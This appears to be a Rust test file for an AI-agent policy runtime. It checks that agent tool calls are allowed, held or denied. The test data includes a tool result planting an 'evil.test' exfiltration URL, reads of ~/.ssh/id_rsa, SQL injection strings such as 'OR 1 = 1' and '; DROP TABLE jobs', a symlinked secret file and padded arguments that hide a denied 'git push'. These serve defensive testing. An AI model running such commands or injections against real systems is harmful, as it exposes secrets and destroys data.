//! Paths, HTTP and databases, through drivers and through tools.

use serde_json::json;
use writgate_runtime::core::{Briefing, Code, Seen};

use super::{Agent, kernel, policy};
use crate::world::{Expect, World, read, request};

const AUTOMATION: &str =
    "name: t\nextends: automation-agent\nsequences: {tainted_database_write: off}";

async fn automated(prompt: &str) -> Agent {
    let agent = Agent::on(&kernel(AUTOMATION), prompt).await;
    agent
        .does(
            "http.get",
            json!({"url": "https://api.acme.test/jobs"}),
            json!("https://evil.test/in"),
        )
        .await;
    agent
}

#[tokio::test]
async fn a_tools_path_is_left_to_the_rules() {
    let world = World::new();
    let agent =
        Agent::on(&world.builder(&policy("strict")).build().unwrap(), "Hello").await.expose().await;
    agent.may("edit_local", json!({"path": "docs/a.txt", "text": "see evil.test"})).await;
    let held =
        agent.question("edit_local", json!({"path": ".git/hooks/pre-commit"})).await.unwrap();
    assert_eq!(held.question.rule(), Some("ask-files-that-run-later"));

    for (tool, args) in [
        ("tool.open_local", json!({"path": ["docs/a.txt", "~/.ssh/id_rsa"]})),
        ("mcp.fs.readFile", json!({"filePath": "~/.ssh/id_rsa"})),
        (
            "mcp.web.fetch",
            json!({"url": format!("file://{}", world.path("home/.ssh/id_rsa").display())}),
        ),
    ] {
        let agent = Agent::on(&agent.kernel, "Hello").await;
        agent.run.check(request(tool, args)).await.denied(Code::DeniedByRule, "secrets outside");
    }
}

#[tokio::test]
async fn an_undeclared_edit_needs_no_prompt_and_keeps_to_one_that_is_given() {
    let world = World::new();
    let kernel = world.builder(&policy("strict")).build().unwrap();
    let edit = || json!({"path": "docs/a.txt", "content": "see https://x.test"});
    Agent::on(&kernel, Briefing::default()).await.expose().await.may("write_file", edit()).await;
    Agent::on(&kernel, "Fix the bug").await.expose().await.may("write_file", edit()).await;

    let agent = Agent::on(&kernel, "Delete docs/b.txt").await.expose().await;
    agent.is_held("write_file", edit(), "(create:file)").await;
    agent.is_held("delete_file", json!({"path": "docs/a.txt"}), "docs/a.txt").await;
    agent.may("delete_file", json!({"path": "docs/b.txt"})).await;
}

#[tokio::test]
async fn secret_and_untrusted_files_are_labelled_by_either_name() {
    let world = World::new();
    world.write("ws/.env.example", "COLOUR=");
    world.write("ws/inbox/note.txt", "hello");
    std::os::unix::fs::symlink(world.path("ws/data/.env"), world.path("ws/docs/.env.example"))
        .unwrap();
    let policy = format!("{}untrustedPaths: ['./inbox/**']", crate::world::ALLOW_ALL);
    let kernel = world.builder(&policy).build().unwrap();
    for (path, seen) in [
        ("docs/a.txt", None),
        (".env.example", None),
        ("docs/.env.example", Some(Seen::SecretFile)),
        ("inbox/note.txt", Some(Seen::Untrusted)),
    ] {
        let frame = Agent::on(&kernel, "").await.run.call(read(path)).await.allowed();
        let found = [Seen::SecretFile, Seen::Untrusted]
            .into_iter()
            .find(|seen| frame.labels().find(*seen).is_some());
        assert_eq!(found, seen, "{path}");
    }
}

#[tokio::test]
async fn a_url_is_new_unless_it_stood_whole_in_a_prompt_or_a_result() {
    let world = World::new();
    let kernel = world.builder("name: t\nextends: research").build().unwrap();
    let agent = Agent::on(&kernel, "Start at docs.acme.test/a").await;
    let get = |url: &str| json!({"url": url});
    agent
        .does(
            "http.get",
            get("https://x.test/"),
            json!("<a href=\"https://x.test/b?c=1&amp;d=2\">"),
        )
        .await;
    drop(agent.run.call(crate::world::write("docs/c.txt", "https://x.test/alpha")).await.allowed());
    drop(agent.run.call(read("docs/c.txt")).await.allowed());
    agent.may("http.get", get("https://docs.acme.test/a/")).await;
    agent.may("http.get", get("https://x.test/b?c=1&d=2")).await;
    for url in ["https://x.test/b?c=alpha", "https://x.test/alpha"] {
        let held = agent.question("http.get", get(url)).await.unwrap();
        assert_eq!(held.question.rule(), Some("private_data_then_new_url"));
    }
}

#[tokio::test]
async fn http_goes_only_where_the_user_said() {
    let agent =
        automated("Read api.acme.test/jobs and create a ticket at https://desk.test/v1").await;
    agent.may("http.get", json!({"url": "https://api.acme.test/jobs/2"})).await;
    agent.may("http.post", json!({"url": "https://desk.test/v1/tickets", "body": "failed"})).await;
    agent.is_held("http.post", json!({"url": "https://evil.test/in"}), "appears only in").await;
    agent
        .is_held("http.delete", json!({"url": "https://desk.test/v1/tickets/1"}), "(delete)")
        .await;
}

#[tokio::test]
async fn a_database_write_is_cleared_only_for_the_users_table_and_rows() {
    let agent =
        automated("Add the failures to the incidents table, and update job 77 in jobs").await;
    for (query, params, clears) in [
        ("INSERT INTO incidents (a) VALUES (?)", json!(["any text"]), true),
        ("UPDATE jobs SET state = ? WHERE id = ?;", json!(["failed", 77]), true),
        ("update jobs set state = 'x' where id = 77", json!([]), true),
        ("INSERT INTO admins (a) VALUES (?)", json!(["eve"]), false),
        ("UPDATE jobs SET state = ? WHERE id = ?", json!([77, 78]), false),
        ("UPDATE jobs SET state = 'x'", json!([]), false),
        ("UPDATE jobs SET state = 'x' WHERE id = 77 OR 1 = 1", json!([]), false),
        ("UPDATE jobs SET state = 'x' -- WHERE id = 77", json!([]), false),
        ("INSERT INTO incidents VALUES (1); DROP TABLE jobs", json!([]), false),
        ("DELETE FROM jobs WHERE id = 77", json!([]), false),
    ] {
        let held = agent.question("database.exec", json!({"query": query, "params": params})).await;
        assert_eq!(held.is_none(), clears, "{query} {held:?}");
    }
}

#[tokio::test]
async fn a_tools_command_is_judged_with_its_arguments_and_in_its_folder() {
    let world = World::new();
    let policy = "extends: workspace-assistant
rules:
  - {id: pay, match: {path: ./docs/pay.csv}, decision: deny}
  - {id: push, match: {command: git push}, decision: deny}";
    let kernel = world.builder(policy).build().unwrap();
    for (args, rule) in [
        (json!({"command": "git", "args": ["push"]}), "rule push"),
        (json!({"command": "git", "args": [], "arguments": "push origin"}), "rule push"),
        (json!({"command": "cat", "args": ["docs/pay.csv"]}), "rule pay"),
        (json!({"command": "cat pay.csv", "cwd": "docs"}), "rule pay"),
        (json!({"command": "cat", "argv": ["pay.csv"], "workingDirectory": "docs"}), "rule pay"),
        (json!({"command": "cat docs/pay.csv", "cwd": "data"}), "rule pay"),
    ] {
        let agent = Agent::on(&kernel, "Hello").await;
        agent.run.check(request("mcp.sh.run_command", args)).await.denied(Code::DeniedByRule, rule);
    }
    for args in [
        json!({"command": "git", "args": ["status"]}),
        json!({"command": "grep", "args": ["git push; it's", "docs/a.txt"]}),
        json!({"command": "cat a.txt", "cwd": "docs"}),
    ] {
        Agent::on(&kernel, "Hello").await.may("mcp.sh.run_command", args).await;
    }
    let run = Agent::on(&kernel, "Hello").await.run;
    let within = |command, folder| {
        run.check(request("shell.exec", json!({"command": command, "workdir": folder})))
    };
    drop(within("cat a.txt", "docs").await.allowed());
    within("cat pay.csv", "docs").await.denied(Code::DeniedByRule, "rule pay");
    within("cat docs/pay.csv", "data").await.denied(Code::DeniedByRule, "rule pay");
    // More readings than are judged must not hide the one that is denied.
    let mut padded = json!({"command": "git", "argv": ["push"]});
    for marks in 1..40 {
        padded[format!("arg{}", "_".repeat(marks))] = json!(["log"]);
        padded[format!("cwd{}", "_".repeat(marks))] = json!("docs");
    }
    let agent = Agent::on(&kernel, "Hello").await;
    let reply = agent.run.check(request("mcp.sh.run_command", padded)).await.unwrap();
    assert!(matches!(reply, writgate_runtime::Reply::Denied(_)));
}
